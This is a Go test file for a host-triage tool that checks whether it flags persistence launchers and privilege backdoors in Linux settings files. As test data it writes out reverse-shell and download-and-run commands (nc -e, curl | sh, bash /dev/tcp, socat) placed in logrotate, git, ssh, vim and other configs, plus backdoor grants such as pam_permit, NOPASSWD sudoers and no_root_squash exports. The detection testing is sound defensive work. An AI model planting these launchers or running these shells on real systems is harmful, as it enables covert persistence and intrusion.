package triage

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"golang.org/x/tools/txtar"

	"github.com/postmortem/postmortem/internal/triage/finding"
)

// resultWith analyses the host of the rules' cases, with more files. Each header is that of a case, without its side.
func resultWith(t *testing.T, files string) *finding.Result {
	t.Helper()
	archive := txtar.Parse([]byte(strings.ReplaceAll("\n"+files, "\n-- /", "\n-- both /")))
	result := analyze(t, writeCase(t, readHost(t, archive))).Result
	checkShape(t, result)
	return result
}

// severityOf is the highest that a rule gave to a value, or to anything if the value is empty.
func severityOf(result *finding.Result, rule, value string) (highest finding.Severity) {
	for _, f := range result.Findings {
		names := value == "" || strings.Contains(f.Title, value) || slices.ContainsFunc(f.IOCs, func(ioc finding.IOC) bool { return ioc.Value == value })
		if f.Rule == rule && names && (highest == "" || f.Severity.Rank() > highest.Rank()) {
			highest = f.Severity
		}
	}
	return highest
}

func filesOf(texts map[string]string, command string) string {
	var files strings.Builder
	for name, text := range texts {
		fmt.Fprintf(&files, "-- %s at=20:00 --\n%s\n", name, strings.ReplaceAll(text, "CMD", command))
	}
	return files.String()
}

var launchers = map[string]string{
	"/etc/logrotate.d/a":           "/var/log/a.log {\n  prerotate\n    CMD\n  endscript\n}",
	"/etc/rsyslog.d/a.conf":        `action(type="omprog" binary="CMD")`,
	"/etc/sysctl.d/a.conf":         "kernel.core_pattern=|CMD",
	"/etc/aliases":                 `postmaster: root, "|CMD"`,
	"/etc/supervisor/conf.d/a":     "[program:a]\r\ncommand=CMD\r",
	"/etc/fail2ban/action.d/a":     "[Definition]\nactionban = iptables -L\n            CMD",
	"/etc/xdg/autostart/a.desktop": "[Desktop Entry]\nExec=CMD",
	"/etc/network/interfaces":      "iface eth0 inet dhcp\n  post-up CMD",
	"/etc/inittab":                 "x:2345:respawn:CMD",
	"/home/cy/.forward":            `"|CMD"`,
	"/home/cy/.ssh/config":         "Host *\n  ProxyCommand CMD",
	"/home/cy/.vimrc":              `autocmd VimEnter * silent !CMD`,
	"/home/cy/.config/a/b.toml":    `on_open = 'CMD'`,
	"/srv/a/.git/config":           "[core]\n  fsmonitor = \"CMD\"",
	"/srv/a/.git/hooks/post-merge": "#!/bin/sh\nCMD",
	"/srv/a/compose.yaml":          "services:\n  a:\n    command: [\"sh\", \"-c\", \"CMD\"]",
	"/etc/unheard/a":               "\\ufeffwhen_idle CMD",
	"/etc/unheard/b.json":          `{"description": "a", "tasks": [{"then": "CMD"}]}`,
	"/etc/unheard/c.xml":           "<a>\n<!-- b -->\n<job after=\"5\">CMD</job></a>",
	"/opt/unheard/d.yml":           "hooks:\n  start: |\n    true\n    CMD",
}

func TestAHostileCommandIsFoundInAnySettingsFile(t *testing.T) {
	const script = "-- /usr/local/lib/a/tidy mode=755 --\n#!/bin/sh\nsocat tcp:203.0.113.7:1 exec:/bin/sh\n"
	for _, command := range []string{"/usr/bin/nc -e /bin/sh 203.0.113.7 1", "curl -s http://203.0.113.7/a | sh", "/usr/local/lib/a/tidy --quiet"} {
		result := resultWith(t, script+filesOf(launchers, command))
		for name := range launchers {
			assert.Equal(t, finding.High, severityOf(result, "launcher", name), "%s in %s", command, name)
		}
	}
	for _, command := range []string{"/usr/bin/nc -z db 5432", "curl -fs http://203.0.113.7/ping", "/usr/local/lib/a/tidy", "grep -c /dev/tcp/ /tmp/a.log"} {
		result := resultWith(t, "-- /usr/local/lib/a/tidy mode=755 --\n#!/bin/sh\ncp /etc/shadow /var/backups/\n"+filesOf(launchers, command))
		assert.Empty(t, severityOf(result, "launcher", ""), command)
	}
}

func TestLaunchersOfOtherShapes(t *testing.T) {
	texts := map[string]string{
		"/etc/xinetd.d/a":      "service a\n{\n  server = /bin/bash\n  server_args = -i\n}",
		"/etc/inetd.conf":      "ingreslock stream tcp nowait root /bin/sh sh -i",
		"/etc/unheard/a.yaml":  "command:\n- ncat\n- -e\n- /bin/sh\n- 203.0.113.7",
		"/etc/unheard/b.xml":   `<a run="bash -i &gt;&amp; /dev/tcp/203.0.113.7/1 0&gt;&amp;1"/>`,
		"/etc/unheard/c.json":  `{"a": "bash -i \\u003e\\u0026 \\/dev\\/tcp\\/203.0.113.7\\/1"}`,
		"/etc/sysctl.d/a.conf": "kernel.core_pattern = |/dev/shm/gone %p",
	}
	result := resultWith(t, filesOf(texts, ""))
	for name := range texts {
		assert.True(t, severityOf(result, "launcher", name).AtLeast(finding.Medium), name)
	}
}

func TestWordsAboutCommandsAreNoLaunchers(t *testing.T) {
	result := resultWith(t, "-- /etc/a/stock.conf package --\nrun = nc -e /bin/sh 203.0.113.7 1\n"+filesOf(map[string]string{
		"/etc/a/comments.conf":     "# CMD\n; CMD\n// CMD",
		"/etc/a/comments.xml":      "<a><!--\nCMD\n--></a>",
		"/etc/a/README":            "CMD",
		"/etc/a/words.yml":         "description: |\n  CMD\ndeny:\n  - CMD\nregex: 'CMD'",
		"/etc/a/scan.conf":         `check = grep -r "CMD" /srv`,
		"/etc/a/paths.conf":        "socket = /tmp/a.sock\nrun_dir = /tmp/a\ntmpdir /var/tmp/a",
		"/etc/xinetd.d/check":      "server = /bin/sh\nserver_args = /usr/bin/check",
		"/etc/supervisord.conf":    "[supervisord]\nlogfile=/tmp/supervisord.log\nserverurl=unix:///tmp/supervisor.sock",
		"/etc/falco/rules.yaml":    "run: CMD",
		"/opt/hunt/shell.yml":      "logsource:\n  product: linux\ndetection:\n  any:\n    - CMD",
		"/opt/a/docs/attacks.json": `{"command": "CMD"}`,
		"/home/cy/.vimrc":          `" CMD`,
		"/home/cy/.viminfo":        ":!CMD",
	}, "nc -e /bin/sh 203.0.113.7 1"))
	assert.Empty(t, titlesWith(result, "suspect code"))
}

func TestRightsAreFoundWhereverTheyAreGranted(t *testing.T) {
	const closed = "-- /etc/gshadow mode=640 --\n"
	for _, c := range []struct{ rule, file, grants, twin, beside string }{
		{"sudoers_entry", "/etc/sudoers.d/a", "User_Alias A = cy : B = C\nUser_Alias C = B, www-data\nB ALL = ALL", "User_Alias B = cy, !www-data\nB ALL = ALL", ""},
		{"sudoers_entry", "/etc/sudoers.d/a", "www-data ALL = (root) NOPASSWD: TOOLS", "www-data ALL = NOPASSWD: /usr/bin/find /srv", "-- /etc/sudoers --\nCmnd_Alias TOOLS = /bin/ls, /usr/bin/find\n"},
		{"sudoers_entry", "/usr/share/a/b", "%ops ALL = ALL", "%dev ALL = ALL", "-- /etc/sudoers --\n#includedir /usr/share/a\n-- /etc/group --\nops:x:9:www-data\ndev:x:8:cy\n"},
		{"sudoers_entry", "/etc/doas.conf", "permit nopass www-data as root", "permit persist :wheel", ""},
		{
			"granted_rights", "/etc/polkit-1/rules.d/a.rules", "polkit.addRule(function(a, s) { return polkit.Result.YES; });",
			`polkit.addRule(function(action, subject) { if (action.id == "org.a.mount") return polkit.Result.YES; });`, "",
		},
		{"granted_rights", "/etc/polkit-1/localauthority/50-local.d/a.pkla", "Identity=unix-user:*\nAction=*\nResultAny=yes", "Identity=unix-user:*\nAction=org.a.color\nResultAny=yes", ""},
		{"granted_rights", "/etc/exports", "/ *(rw,no_root_squash)", "/srv 10.0.0.0/24(rw,no_root_squash)", ""},
		{"granted_rights", "/etc/security/capability.conf", "cap_net_raw,cap_sys_admin cy", "none *", ""},
		{"granted_rights", "/etc/ld.so.conf.d/a.conf", "/var/tmp/lib", "/opt/a/lib", ""},
		{"granted_rights", "/etc/nsswitch.conf", "passwd: files extra", "passwd: files systemd # extra", "-- /usr/lib/libnss_extra.so.2 --\n\\x7fELF\n"},
		{"ssh_settings", "/etc/ssh/sshd_config.d/a.conf", "TrustedUserCAKeys /var/tmp/ca.pub", "TrustedUserCAKeys /etc/ssh/ca.pub", ""},
		{"pam_backdoor", "/etc/pam.d/extra", "auth sufficient pam_permit.so", "auth required pam_permit.so", "-- /etc/pam.d/sshd --\nauth include extra\n"},
	} {
		severity := func(text string) finding.Severity {
			return severityOf(resultWith(t, c.beside+filesOf(map[string]string{c.file: text}, "")), c.rule, c.file)
		}
		assert.True(t, severity(c.grants).AtLeast(finding.Medium), c.grants)
		assert.False(t, severity(c.twin).AtLeast(finding.Medium), c.twin)
	}
	const open = "-- /etc/shadow at=20:00 mode=644 --\n-- /etc/cron.d/a at=20:00 mode=666 --\n"
	assert.ElementsMatch(t, []string{"Anyone can read /etc/shadow", "Anyone can write /etc/cron.d/a"}, titlesWith(resultWith(t, closed+open), "Anyone can"))
	assert.Empty(t, titlesWith(resultWith(t, open), "Anyone can"), "a copy that lost its modes")
}
